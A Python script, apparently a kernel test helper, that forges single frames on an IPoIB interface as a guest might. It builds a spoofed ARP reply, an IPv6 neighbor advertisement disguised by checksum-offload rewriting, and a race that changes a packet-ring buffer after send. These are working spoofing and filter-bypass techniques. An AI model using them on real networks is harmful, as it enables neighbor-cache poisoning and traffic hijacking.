#!/usr/bin/python3 -S
# SPDX-License-Identifier: GPL-2.0
"""Sends one frame on ib0, as a guest could.

    forge.py arp SOURCE_MAC SENDER_MAC SENDER_IP [VLAN]
    forge.py disguised-advert SOURCE_MAC IP
    forge.py turncoat SOURCE_MAC IP
"""

import mmap
import socket
import struct
import sys

SOL_PACKET, PACKET_TX_RING, PACKET_VNET_HDR = 263, 13, 15
TP_STATUS_SEND_REQUEST = 1
ICMP6_OFFSET = 14 + 40


def mac(text):
    return bytes.fromhex(text.replace(":", ""))


def word_sum(data):
    return sum(struct.unpack(f"!{len(data) // 2}H", data)) % 0xffff


def vnet_header(csum_start=0):
    return struct.pack("=BBHHHH", bool(csum_start), 0, 0, 0, csum_start, 0)


def arp(source, sender_mac, sender_ip, vlan=None):
    tag = struct.pack("!HH", 0x8100, int(vlan)) if vlan else b""
    return (vnet_header() + b"\xff" * 6 + mac(source) + tag +
            bytes.fromhex("0806 0001080006040001") +
            mac(sender_mac) + socket.inet_aton(sender_ip) +
            bytes(6) + socket.inet_aton("192.0.2.254"))


def disguised_advert(source, ip):
    """An NA only once the offloaded checksum has overwritten its type."""
    target = socket.inet_pton(socket.AF_INET6, ip)
    addresses = target + socket.inet_pton(socket.AF_INET6, "ff02::1")
    body = b"\x20\0\0\0" + target + b"\x02\x01" + mac(source)
    length = 4 + len(body)
    advert = 136 << 8

    check = -(word_sum(addresses + body) + length + 58 + advert) % 0xffff
    disguise = -(advert + check + word_sum(body)) % 0xffff
    assert not 130 <= disguise >> 8 <= 143

    return (vnet_header(ICMP6_OFFSET) + mac("333300000001") + mac(source) +
            struct.pack("!HIHBB", 0x86dd, 6 << 28, length, 58, 255) +
            addresses + struct.pack("!HH", disguise, check) + body)


def to_nobody(source, ip, protocol, start):
    """For a MAC and an address that the driver will wait for in vain."""
    addresses = (socket.inet_pton(socket.AF_INET6, ip) +
                 socket.inet_pton(socket.AF_INET6, "2001:db8::dead"))
    body = start.ljust(1400, b"\0")
    return (vnet_header() + mac("02000000dead") + mac(source) +
            struct.pack("!HIHBB", 0x86dd, 6 << 28, len(body), protocol, 255) +
            addresses + body)


def send_turncoat(link, source, ip):
    """UDP from a packet ring, which becomes an NA while the driver has it."""
    size = mmap.PAGESIZE
    link.setsockopt(SOL_PACKET, PACKET_TX_RING,
                    struct.pack("4I", size, 1, size, 1))
    ring = mmap.mmap(link.fileno(), size)
    before = to_nobody(source, ip, 17, struct.pack("!3H", 9, 9, 1400))
    after = to_nobody(source, ip, 58, b"\x88")
    slot = slice(32, 32 + len(before))

    ring[slot] = before
    struct.pack_into("LI", ring, 0, TP_STATUS_SEND_REQUEST, len(before))
    link.send(b"", socket.MSG_DONTWAIT)
    ring[slot] = after


FRAMES = {"arp": arp, "disguised-advert": disguised_advert}

with socket.socket(socket.AF_PACKET, socket.SOCK_RAW) as link:
    link.setsockopt(SOL_PACKET, PACKET_VNET_HDR, 1)
    link.bind(("ib0", 0))
    if sys.argv[1] == "turncoat":
        send_turncoat(link, *sys.argv[2:])
    else:
        link.send(FRAMES[sys.argv[1]](*sys.argv[2:]))
